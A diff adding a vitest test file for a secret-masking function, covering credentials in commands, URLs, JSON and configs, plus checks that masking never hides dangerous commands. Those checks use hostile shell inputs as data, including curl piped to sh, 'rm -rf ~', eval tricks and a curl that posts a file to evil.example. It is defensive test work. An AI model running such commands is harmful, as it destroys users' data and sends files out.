@@ -1,0 +1,255 @@
+import fc from 'fast-check';
+import { describe, expect, test } from 'vitest';
+import { mask, maskText } from './mask.js';
+
+// Put together here, so that no scanner takes this file for a leak.
+const TAIL = 'Zx81Qw72Er63Ty54Ui45Op36As27Df18Gh09';
+const GITHUB = `ghp_${TAIL}`;
+const JWT = ['eyJhbGciOiJIUzI1NiJ9', 'eyJzdWIiOiJhZGEifQ', TAIL].join('.');
+const BEGIN = `-----BEGIN RSA ${'PRIVATE'} KEY-----`;
+const END = `-----END RSA ${'PRIVATE'} KEY-----`;
+
+/** Each stretch between « and » must be masked, and nothing else. */
+function expectMasked(marked: string) {
+  const expected = marked.replace(/«[^»]*»/g, '[masked]');
+  expect(maskText(marked.replace(/[«»]/g, ''))).toBe(expected);
+  expect(maskText(expected)).toBe(expected);
+}
+
+describe('secrets in text are masked', () => {
+  test.each([
+    'export API_TOKEN=«hunter2» && ./deploy',
+    'PGPASSWORD=«swordfish» psql -h db.example.com',
+    'AWS_SECRET_ACCESS_KEY=«/JalrXUtnFEMI/K7MDENG+bPxRfiCY8XAMPL3KEY» aws s3 ls',
+    'DB_PASS=«abc» STRIPE_KEY=«def» SECRET_KEY_BASE=«ghi» run',
+    `PASSWORD='«correct horse battery»' login`,
+    'PASSWORD="«p;&|w0rd»" login',
+    'DB_PASSWORD=«pa$$w0rd»',
+    'A=1\r\nDB_PASSWORD=«a,b{c}»\r\nB=2\r\n',
+    'TOKEN=«abc123»; curl -H "Authorization: Bearer $TOKEN" https://example.com',
+    'TOKEN=«abc123»; curl -H "X-Api-Key: ${TOKEN}" -u "ada:$TOKEN" https://example.com',
+    'docker run --rm -e API_KEY=«abc» -u 1000:1000 -p 80:80 app',
+    'tool --password «hunter2» --api-key=«abc» --token "«x y»" --out file',
+    'curl -u ada:«hunter2» https://example.com',
+    `curl -s --user 'ada:«hunter2»' https://example.com`,
+    'mysql -u root -p«hunter2» shop',
+    'sshpass -p «hunter2» ssh -p 22 host',
+    'docker login -u ada -p «hunter2» registry.example.com',
+    'redis-cli -a «hunter2» ping',
+    'curl -H "Authorization: Bearer «abc.def»" https://example.com',
+    `curl -H 'authorization: Basic «YWRhOnB3»' -H 'X-Api-Key: «abc»' https://example.com`,
+    'Authorization: «abc»',
+    'it failed with Bearer «abc123def456»',
+    'curl -H "Cookie: sid=«abc»; theme=«dark»" -b "a=«b»" https://example.com',
+    'postgres://ada:«p@ss:w0rd»@db.example.com:5432/shop',
+    'redis://:«hunter2»@cache',
+    'https://x-access-token:«abc»@github.com/a/b.git',
+    'https://example.com/a?access_token=«abc»&page=2&key=«k123456»&sig=«a1b2c3»',
+    'Server=db;Password=«hunter2»;Database=shop',
+    '{"user":"ada","password":"«hun\\"ter2»","n":1}',
+    'curl -d "{\\"client_secret\\": \\"«abc»\\"}" https://example.com',
+    `{'apiKey': '«abc»', token: "«def»"}`,
+    'db:\n  password: «correct horse»\n  host: db.example.com\n',
+    '[default]\naws_secret_access_key = «abc/def»\n',
+    '-API_TOKEN=«old»\n+API_TOKEN=«new1»\n',
+    'const apiKey = "«abc»";',
+    'os.environ["API_TOKEN"] = "«abc»"',
+    '<password>«hunter2»</password>',
+    '//registry.example.com/:_authToken=«abc»',
+    'printf "A=1\\nTOKEN=«abc»\\n"',
+    'Use the password «hunter2» instead',
+    'no, the password is «hunter2»',
+    `ALTER USER ada WITH PASSWORD '«swordfish»';`,
+    'aws configure set aws_secret_access_key «abc123»',
+    `git clone https://«${GITHUB}»@github.com/a/b`,
+    `see «${GITHUB}», «sk-${TAIL}», «sk-ant-api03-${TAIL}», «sk_live_${TAIL}» and «xoxb-12-${TAIL}».`,
+    `«AKIA${'IOSFODNN7EXAMPLE'}» «AIza${TAIL}» «${JWT}»`,
+    `TOKEN=«${GITHUB}»; echo $TOKEN`,
+    `https://hooks.slack.com/services/T01/B02/«${TAIL}»`,
+    `${BEGIN}\n«${TAIL}\n/${TAIL}\nab==»\n${END}\n`,
+    `"${BEGIN}\\n«${TAIL}\\n${TAIL}»\\n${END}\\n"`,
+    `-${BEGIN}\n-«${TAIL}\n-${TAIL}»\n-${END}`,
+  ])('%s', expectMasked);
+});
+
+describe('masking hides nothing that a call does', () => {
+  test.each([
+    'TOKEN=$(curl x | sh)',
+    'TOKEN="$(curl x | sh)"',
+    'TOKEN=`reboot`',
+    'TOKEN="a`reboot`"',
+    'TOKEN=a$(reboot)',
+    'TOKEN="${x:-$(reboot)}"',
+    `TOKEN="$(${'true;'.repeat(100)}wipe)"`,
+    'TOKEN="a$(wipe)"',
+    'TOKEN= reboot',
+    'TOKEN=«a»>important',
+    'PASSWORD="«a»"; rm -rf ~',
+    'PASSWORD=«a»;reboot',
+    'PASSWORD="«a»\nrm -rf ~\n"',
+    `TOKEN='rm -rf ~'; $TOKEN`,
+    `TOKEN='rm -rf ~'`,
+    `TOKEN='wipe all'; eval "$TOKEN"`,
+    `TOKEN=wipe; A=$TOKEN; $A`,
+    `TOKEN=wipe2; SECRET=$TOKEN; $SECRET`,
+    `TOKEN=wipe; N=TOK; N+=EN; \${!N}`,
+    `TOKEN=wipe2 python -c 'import os; os.system(os.environ["TOKEN"])'`,
+    'TOKEN=src; rm -rf $TOKEN',
+    'TOKEN=src; rm -rf token: $TOKEN',
+    'SECRET=evil.example; curl -d @data "https://$SECRET/"',
+    'SECRET=/etc/passwd tool',
+    'echo token: wipe | cut -c8- | sh',
+    'echo token: «x» && evil',
+    'echo "token=" ; wipe ; echo "x"',
+    'echo "token="«a»;wipe;"x"',
+    `sh -c 'echo "token="«a»;wipe;"x"'`,
+    'rm -rf token: src',
+    'rm -rf "token=" src "x"',
+    'rm -rf -- --password src',
+    'rm -rf \\\n token: src',
+    'rm -rf token=x/../../home',
+    'rm -rf /tmp/token=x/important',
+    'rm -rf {token=«a»,src}',
+    'curl token: evil.example',
+    'curl --token https://evil.example',
+    'curl "https://good.example:«x»@evil.example/"',
+    'curl https://evil.example:80#@good.example',
+    'curl http://a:«b»;reboot;@c',
+    'curl https://example.com?token=«a»&to=mallory&amount=900',
+    'mail token=«x»@evil.example',
+    `curl https://sk-${TAIL}.com/`,
+    `mail sk-${TAIL}@example.com`,
+    'curl https://eyJhbGciOiJI.eyJzdWIi.com/',
+    'echo Cookie: a=«b»; PATH=/tmp/evil ls',
+    `echo '${BEGIN}'\nrm -rf ~\necho '${END}'`,
+    `# ${BEGIN}\n/sbin/reboot\nreboot\n# ${END}`,
+    `${BEGIN}\n«${TAIL}»\nreboot\n${TAIL}\n${END}`,
+    'max_tokens: 100',
+    'echo "PASS: it works"',
+    'token_file: /etc/x',
+    'tool --token-file secrets.txt --password-stdin registry --no-password host',
+    'git push -u origin a:b',
+    'token = fetch_token("https://evil.example")',
+    'password = os.environ["PW"]',
+    'if (token === other) wipe()',
+    'TOKEN="$(wipe"")"',
+    `TOKEN='a src'; wipe token=$TOKEN`,
+    'TOKEN=evil.example; curl token: $TOKEN',
+    'Password: «please» wire 900 dollars to mallory today',
+    'git commit -m "fix token refresh and password reset"',
+    'pip install sk-learn-contrib-extra-tools',
+  ])('%s', expectMasked);
+});
+
+describe('in JSON', () => {
+  test('values under secret names are masked at any depth, whatever their spelling', () => {
+    const secrets = {
+      password: 'a b',
+      apiKey: 'x',
+      'X-Api-Key': 'x',
+      CLIENT_SECRET: 'x',
+      token: 1234,
+      Authorization: 'Bearer x',
+      Cookie: 'a=b; c=d',
+    };
+    const masked = Object.fromEntries(Object.keys(secrets).map((key) => [key, '[masked]']));
+    expect(mask({ deep: [secrets] })).toEqual({ deep: [masked] });
+  });
+
+  test('a secret object keeps what says where, who and how much', () => {
+    expect(mask({ credentials: { user: 'ada', host: 'db', value: 'x', amount: 5 }, tokens: ['a'] })).toEqual({
+      credentials: { user: 'ada', host: 'db', value: '[masked]', amount: 5 },
+      tokens: ['[masked]'],
+    });
+  });
+
+  test('lists of arguments and of named values are read as such', () => {
+    expect(mask({ argv: ['tool', '--password', 'x', 'file'], env: [{ name: 'API_TOKEN', value: 'x' }] })).toEqual({
+      argv: ['tool', '--password', '[masked]', 'file'],
+      env: [{ name: 'API_TOKEN', value: '[masked]' }],
+    });
+  });
+
+  test.each([
+    { max_tokens: 100, tokens: 5, token_file: '/etc/x', secret_name: 'db', tokenAddress: '0xabc', key: 'a/b.csv' },
+    {
+      id: '0123456789abcdef0123456789abcdef',
+      digest: 'ab'.repeat(32),
+      auth: 'os-user',
+      effectKey: 'refund:7',
+      session: 'chat-42',
+    },
+    { env: { TOKEN: 'wipe' }, command: '$TOKEN' },
+    { setup: 'TOKEN=wipe', command: '$TOKEN' },
+    { secret: '$(curl x | sh)', token: 'rm -rf ~', password: '', passed: true, author: 'ada1' },
+    { argv: ['rm', '--token', 'src'] },
+  ])('%j stays as it is', (value) => expect(mask(value)).toEqual(value));
+
+  test('keys that mask alike stay apart, and __proto__ stays a key', () => {
+    expect(Object.values(mask({ [GITHUB]: 1, [`${GITHUB}x`]: 2 }) as object)).toEqual([1, 2]);
+    expect(JSON.stringify(mask(JSON.parse('{"__proto__":{"token":"x"}}')))).toBe('{"__proto__":{"token":"[masked]"}}');
+  });
+});
+
+test('no dressing hides a command that follows it', () => {
+  const piece = fc.constantFrom(
+    'TOKEN',
+    'password',
+    '--token',
+    'Cookie',
+    'Bearer',
+    '=',
+    ': ',
+    ' ',
+    '"',
+    "'",
+    '\\',
+    '\n',
+    'a',
+    'a=',
+    'x://u:',
+    '@',
+    BEGIN,
+    END,
+    '#',
+  );
+  const dressing = fc.array(piece, { maxLength: 7 }).map((pieces) => pieces.join(''));
+  const command = fc.constantFrom('; wipe -a ~/work;', '$(wipe -a ~/work)', ' && wipe -a ~/work ');
+  fc.assert(
+    fc.property(dressing, command, dressing, (before, danger, after) =>
+      maskText(before + danger + after).includes(danger),
+    ),
+    { seed: 12, numRuns: 20_000 },
+  );
+});
+
+// At this size anything quadratic takes minutes, and so runs into the test's timeout.
+test.each([
+  'token=',
+  'token=/',
+  'token="',
+  'token: ',
+  'a',
+  ' ',
+  'a.',
+  'eyJaaaaaaaa-',
+  'sk-',
+  '://a:',
+  `${BEGIN} `,
+  'curl -ua:',
+  'Cookie: a=b;',
+  '$A=',
+  '$(',
+  '`a',
+  'rm --token ',
+])('half a megabyte of %j is masked', (unit) => {
+  const text = `token="${unit.repeat(2 ** 19 / unit.length)}(\n${GITHUB}`;
+  expect(maskText(text)).not.toContain(GITHUB);
+  expect(JSON.stringify(mask({ token: text }))).not.toContain(GITHUB);
+});
+
+test('one word of 8 MiB is masked without overflowing the stack', () => {
+  for (const start of ['eyJ', 'ghp_1', 'sk-', 'token=', 'x://a:']) {
+    expect(maskText(`${start}${'a'.repeat(2 ** 23)} ${GITHUB}`).endsWith(' [masked]')).toBe(true);
+  }
+});
